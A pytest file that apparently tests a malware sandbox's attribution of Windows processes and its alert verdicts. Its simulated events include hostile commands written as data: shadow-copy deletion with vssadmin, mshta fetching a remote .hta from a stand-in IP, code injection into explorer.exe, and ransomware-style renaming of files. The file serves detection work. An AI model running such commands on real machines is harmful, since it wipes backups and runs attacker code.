import pytest

from tests.support.runs import ROAMING, SYSTEM, TEMP, Run, documents

POWERSHELL = f"{SYSTEM}\\WindowsPowerShell\\v1.0\\powershell.exe"


def roles(run):
    return [(one.image.rpartition("\\")[2], one.role, one.depth) for one in run.report.overview.processes]


def test_the_guests_background_is_shown_and_not_judged(run):
    services = run.resident("services.exe")
    run.start().exit()
    host = services.start("C:\\Windows\\sysnative\\svchost.exe", "-k netsvcs")
    host.start(f"{SYSTEM}\\rundll32.exe", "Startupscan.dll,SusRunTask")
    services.start("C:\\Program Files (x86)\\Vendor\\update.exe").connect("203.0.113.9", 4444)
    assert {event.pid for event in run.report.events} == {2008}
    assert [role for _, role, _ in roles(run)] == ["sample", *["background"] * 4]
    assert (run.summary.verdict, run.summary.observables) == ("quiet", [])


def test_an_injected_process_is_the_samples_from_then_on(run):
    desktop = run.resident().connect("198.51.100.1", 443)
    desktop.start("C:\\Program Files\\Vendor\\tray.exe")
    run.tick(30)
    run.start().open_process(desktop).tamper(desktop, "write", "thread")
    desktop.connect("203.0.113.9", 443).start(f"{SYSTEM}\\whoami.exe")
    assert roles(run) == [
        ("sample.exe", "sample", 0),
        ("explorer.exe", "injected", 1),
        ("whoami.exe", "child", 2),
        ("tray.exe", "background", 0),
    ]
    assert [one.value for one in run.report.overview.observables] == ["203.0.113.9"]


@pytest.mark.parametrize(
    ("broker", "image", "arguments"),
    [
        ("services.exe", "C:\\Windows\\kdsvc.exe", ""),
        ("svchost.exe", f"{SYSTEM}\\rundll32.exe", "C:\\Windows\\kdsvc.exe,Start"),
        ("wbem\\WmiPrvSE.exe", POWERSHELL, "-c dir"),
        ("svchost.exe", "C:\\Program Files\\Common Files\\EQNEDT32.EXE", "-Embedding"),
        ("services.exe", f"{SYSTEM}\\msiexec.exe", "/V"),
        ("explorer.exe", f"{ROAMING}\\unseen.exe", ""),
    ],
)
def test_what_windows_started_for_the_sample_is_judged(run, broker, image, arguments):
    run.start().write("C:\\Windows\\kdsvc.exe", "MZ")
    run.resident(broker).start(image, arguments).start(f"{SYSTEM}\\vssadmin.exe", "delete shadows /all")
    assert [role for _, role, _ in roles(run)] == ["sample", "started_for", "child", "background"]
    assert run.summary.verdict == "alert"


def test_a_child_that_was_not_watched_or_has_a_forged_parent_is_judged(run):
    sample, desktop = run.start(), run.resident()
    sample.start("C:\\Program Files\\Vendor\\a.exe").parent_pid = desktop.pid
    sample.start(f"{SYSTEM}\\vssadmin.exe", "delete shadows /all", watched=False)
    assert {name for name, role, _ in roles(run) if role == "child"} == {"a.exe", "vssadmin.exe"}
    assert run.summary.verdict == "alert"


def test_a_part_of_windows_that_encrypts_is_judged_though_no_injection_was_seen(run):
    run.start().exit()
    host = run.resident("svchost.exe")
    for path in documents(12):
        host.call("MoveFileWithProgressW", ExistingFileName=path, NewFileName=f"{path}.vq7")
    assert (run.summary.verdict, run.summary.detectors) == ("alert", ["ransomware"])


def test_a_command_that_does_more_than_open_the_sample_is_evidence(run):
    run.name = "invoice.lnk"
    shell = run.start(f"{SYSTEM}\\cmd.exe", f'/c start /wait "" "{TEMP}\\invoice.lnk"')
    shell.start(f"{SYSTEM}\\mshta.exe", f"http://203.0.113.9/a.hta {TEMP}\\invoice.lnk")
    assert run.summary.verdict == "alert"
    del run.processes[0]
    assert run.summary.verdict == "alert"


def test_parents_that_form_a_ring_are_listed_once():
    run = Run()
    run.start(parent_pid=2008)
    run.start(f"{TEMP}\\b.exe", parent_pid=2004)
    assert roles(run) == [("sample.exe", "sample", 0), ("b.exe", "child", 1)]
